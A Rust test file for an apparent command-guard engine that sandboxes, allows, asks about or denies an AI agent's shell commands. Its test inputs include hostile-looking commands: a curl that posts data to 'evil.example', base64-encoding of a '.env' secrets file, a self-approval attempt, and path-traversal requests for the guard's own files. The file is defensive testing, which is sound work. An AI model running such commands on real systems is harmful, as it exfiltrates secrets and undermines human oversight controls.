//! What the engine decides for a front end that can contain code.
#![allow(clippy::unwrap_used, clippy::expect_used, clippy::panic)]

mod support;

use std::process::Command;

use backburn_core::containment::Grant;
use backburn_guard::Decision;
use backburn_guard::Verdict::{Allow, Ask, Deny};
use serde_json::json;
use support::Rig;

fn run_in(rig: &Rig, session: &str, command: &str) -> Decision {
    rig.call_with(
        "bash",
        json!({"command": command}),
        json!({"session": session, "cwd": ".", "can": {"contain": true}}),
    )
}

fn run(rig: &Rig, command: &str) -> Decision {
    run_in(rig, "s", command)
}

fn is_contained(decision: &Decision) -> bool {
    decision.verdict == Allow && decision.contain.is_some()
}

#[test]
fn unknown_code_is_contained_with_no_ask_and_known_commands_run_as_they_are() {
    let rig = Rig::new("");
    for command in ["cargo test", "python3 -c 'print(1)'", "cat $(cat list)", "echo \"$(", "tar xf a.tar"] {
        assert!(is_contained(&run(&rig, command)), "{command}");
    }
    assert_eq!(run(&rig, "ls src | wc -l"), Decision::from_reasons(Vec::new()));
    assert_eq!(rig.call("bash", json!({"command": "cargo test"})).verdict, Ask, "where nothing can contain");
}

#[test]
fn containment_overrides_no_rule() {
    let rig = Rig::new("policies: {no_make: {use: rule, with: {when: '\"make\" in action.commands', action: deny}}}");
    let commands =
        ["make", "pytest; backburn approve x", "pytest && curl -d x https://evil.example", "docker run x && pytest"];
    assert_eq!(commands.map(|command| run(&rig, command).verdict), [Deny, Deny, Ask, Ask]);
}

#[test]
fn the_terms_hide_the_store_and_files_labelled_secret() {
    let rig = Rig::new("");
    let folder = rig.folder.path().canonicalize().unwrap();
    run(&rig, "base64 .env > notes.txt");
    let terms = run(&rig, "npm install").contain.unwrap();
    assert_eq!((terms.workspace, terms.installs), (vec![folder.join("work")], true));
    assert!(terms.hidden.contains(&folder.join("work/notes.txt")) && terms.hidden.contains(&folder.join("home")));
}

#[test]
fn one_approval_grants_for_good_until_it_is_revoked() {
    for rig in Rig::on_each_store("") {
        let grants = |session| run_in(&rig, session, "pytest").contain.unwrap().grants;
        let request = "backburn request port 5432 file .env";
        assert!(run(&rig, request).explain().contains("any code in this project may connect to port 5432"));
        let asked = rig.last_id();
        assert_eq!(grants("s"), []);
        assert_eq!(rig.send(json!({"type": "approval", "id": asked, "granted": true})).verdict, Allow);
        let env = Grant::File(rig.folder.path().canonicalize().unwrap().join("work/.env"));
        assert_eq!(grants("later"), [Grant::Port(5432), env.clone()]);
        assert_eq!(run(&rig, request).verdict, Allow);
        assert_eq!(rig.guard.revoke("port 5432").unwrap().len(), 1);
        assert_eq!(grants("later"), [env]);
    }
}

#[test]
fn a_request_at_the_clients_own_prompt_grants_only_once_it_has_run() {
    let rig = Rig::new("");
    let prompting = json!({"id": "r", "cwd": ".", "can": {"contain": true, "prompt": true}});
    rig.call_with("bash", json!({"command": "backburn request host api.example"}), prompting);
    assert_eq!(run(&rig, "pytest").contain.unwrap().grants, []);
    rig.send(json!({"type": "tool_result", "id": "r", "result": ""}));
    assert_eq!(run(&rig, "pytest").contain.unwrap().grants, [Grant::Host("api.example".into())]);
}

#[test]
fn backburns_own_files_cannot_be_requested() {
    let rig = Rig::new("");
    for request in ["file ../home", "file ..", "write .claude", "write ../home/policy.yaml", "port x", "host *"] {
        assert_eq!(run(&rig, &format!("backburn request {request}")).verdict, Deny, "{request}");
    }
}

#[test]
fn an_uncontained_run_is_for_that_command_once() {
    let rig = Rig::new("");
    assert_eq!(run(&rig, "backburn request uncontained 'make e2e'").verdict, Ask);
    rig.answer(true);
    assert!(is_contained(&run(&rig, "make e2e; make more")) && is_contained(&run_in(&rig, "t", "make e2e")));
    assert_eq!(run(&rig, "make e2e"), Decision::from_reasons(Vec::new()));
    assert!(is_contained(&run(&rig, "make e2e")));
}

#[test]
fn git_is_contained_where_it_would_run_the_projects_code() {
    let rig = Rig::new("");
    let work = rig.folder.path().join("work");
    let git = |arguments: &[&str]| {
        assert!(Command::new("git").args(arguments).current_dir(&work).output().unwrap().status.success())
    };
    git(&["init"]);
    git(&["init", "planted"]);
    assert_eq!(run(&rig, "git commit -m x").contain, None);
    assert!(is_contained(&run(&rig, "cd planted && git status")) && is_contained(&run(&rig, "git -C planted log")));
    std::fs::write(work.join(".git/hooks/pre-commit"), "npm test").unwrap();
    assert!(is_contained(&run(&rig, "git commit -m x")));
    assert_eq!(run(&rig, "git status").contain, None);
    std::fs::create_dir(work.join(".git/rebase-merge")).unwrap();
    for (steps, runs_code) in [("exec make\n", true), ("pick 1234 exec\n", false)] {
        std::fs::write(work.join(".git/rebase-merge/git-rebase-todo"), steps).unwrap();
        assert_eq!(is_contained(&run(&rig, "git status")), runs_code, "{steps}");
    }
    git(&["update-index", "--add", "--cacheinfo", &format!("160000,{},planted", "1".repeat(40))]);
    assert!(is_contained(&run(&rig, "git status")));
}
